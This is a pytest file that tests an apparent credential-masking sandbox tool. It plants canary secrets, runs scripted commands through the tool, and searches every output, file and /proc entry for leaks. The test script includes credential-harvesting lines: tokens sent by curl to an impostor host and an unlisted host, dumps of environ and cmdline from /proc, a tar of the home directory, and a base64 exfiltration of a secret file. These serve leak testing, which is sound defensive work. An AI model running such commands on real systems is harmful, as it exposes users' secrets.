"""Canaries go through every feature and error path, and then everything that is left is searched for them."""

import contextlib
import os
import pathlib
import signal
import subprocess

import pytest
from support.home import SECRET
from support.hunt import hunt

CANARIES = {name: f"{name}-Canary/0Made+1Up2For3The4Hunt" for name in ["denied", "preset", "file", "masked", "aws", "gateway", "npmrc", "claim"]}
SECRETS = [SECRET, *CANARIES.values()]
HOST = {"mode": "mask", "injectHosts": ["*.github.com"]}
WORK = """for page in user echo?key=$GH_TOKEN trickle coded?{gzip,deflate,br} mirror cut drop; do
  for token in $GH_TOKEN $(cat ~/masked); do
    curl -siS --compressed -H "Authorization: Bearer $token" -d "key=$token" https://api.github.com/$page
    curl -siS -u "me:$token" https://api.github.com/$page
  done
done
for url in https://impostor.github.com https://api.github.com:9 http://api.github.com/echo https://unlisted.example.net; do
  curl -siS -H "Authorization: Bearer $GH_TOKEN" $url
done
curl -siS --aws-sigv4 aws:amz:r:s -u "$AWS_ACCESS_KEY_ID:$AWS_SECRET_ACCESS_KEY" https://api.github.com/mirror
env; cat /proc/[0-9]*/{environ,cmdline}; tar -c ~ /tmp /var/tmp /dev/credguard /dev/shm; true"""


@pytest.fixture
def planted(home, web):
    """Returns the files that hold a canary by rights."""
    home.env.update(GH_TOKEN=SECRET, COPY=f"x{SECRET}", DENIED=CANARIES["denied"], VAULT_TOKEN=CANARIES["preset"], AWS_ACCESS_KEY_ID="AKIAMADEUP0123456789",
                    AWS_SECRET_ACCESS_KEY=CANARIES["aws"], ALL_PROXY=f"socks5://me:{CANARIES['gateway'].replace('/', '%2F').replace('+', '%2B')}@127.0.0.1:9", NO_PROXY="*")
    return {home.write(".ssh/id", CANARIES["file"]), home.write("masked", CANARIES["masked"]), home.write(".npmrc", f"//a/:_authToken={CANARIES['npmrc']}"),
            home.write(".bashrc", f"export DENIED={CANARIES['denied']}\n"),
            home.settings({"network": {"tlsTerminate": {}, "allowedDomains": ["*.github.com"]}, "credentials": {
                "files": [{"path": "~/masked", **HOST}], "envVars": [{"name": "DENIED", "mode": "deny"}, *(
                    {"name": name, **HOST} for name in ["GH_TOKEN", "AWS_ACCESS_KEY_ID", "AWS_SECRET_ACCESS_KEY"])]}}, env={"GH_TOKEN": SECRET})}


def traces(home, sessions, planted, extra=""):
    found = {}
    home.write("bad.json", '{"env": {"A": "%s" "B"}}' % CANARIES["claim"])
    planted.add(home.path / "bad.json")
    home.settings({"filesystem": {"denyRead": ["~/bad.json"]}}, "project")
    commands = [["run", "--events", home.path / "events", "-c", f"{extra}\n{WORK}"], ["run", "echo", CANARIES["denied"]], ["run", "echo", SECRET],
                ["run", "--settings", home.path / "bad.json", "true"], ["run", "--settings", home.path / "masked", "true"], ["run", "--profile", "npm", "true"],
                ["doctor"], ["init"], ["policy"], ["explain", "--env", "GH_TOKEN"], ["suggest", "--events", home.path / "events"]]
    for number, command in enumerate(commands):
        done = home.execute("credguard", *command, text=False, errors=None, input=b"")
        found[f"command {number}"] = done.stdout + done.stderr
    assert b"octo" in found["command 0"] and b"you sent" in found["command 0"]
    shell = sessions.start(None)
    for path in [*home.path.rglob("*"), *pathlib.Path("/proc").glob("[0-9]*/cmdline"), pathlib.Path(f"/proc/{shell.process.pid}/environ")]:
        with contextlib.suppress(OSError):
            found[str(path)] = b"" if path in planted else path.read_bytes()
    return found


def test_no_canary_is_left_anywhere(home, sessions, planted):
    assert hunt(traces(home, sessions, planted), SECRETS) == []


def test_the_debug_log_holds_no_canary(home, sessions, planted):
    home.env["CREDGUARD_LOG"] = "debug"
    found = traces(home, sessions, planted)
    assert b"response from api.github.com:443: status 200" in found["command 0"]
    assert hunt(found, SECRETS) == []


def test_the_hunt_finds_a_leak_that_is_planted(home, open_home, sessions, planted):
    planted.add(home.write("unlisted", CANARIES["file"]))
    assert hunt(traces(home, sessions, planted, "(echo; cat ~/unlisted) | base64 -w0 >leak"), SECRETS) == [str(home.project / "leak"), "command 0"]


def test_a_crash_dumps_no_core(home, planted):
    def dumps(*command):
        process = subprocess.Popen(["bash", "-c", 'ulimit -Sc hard; exec "$@"', "-", *command], **home.as_user(stdin=subprocess.PIPE, stdout=subprocess.PIPE))
        process.stdin.write("\n" * 100_000)  # more than a pipe holds, so it has started
        process.send_signal(signal.SIGABRT)
        return os.WCOREDUMP(os.waitpid(process.pid, 0)[1])

    assert not dumps("credguard", "run", "-c", "cat >/dev/null") and not dumps("credguard", "suggest", "--events", "-")
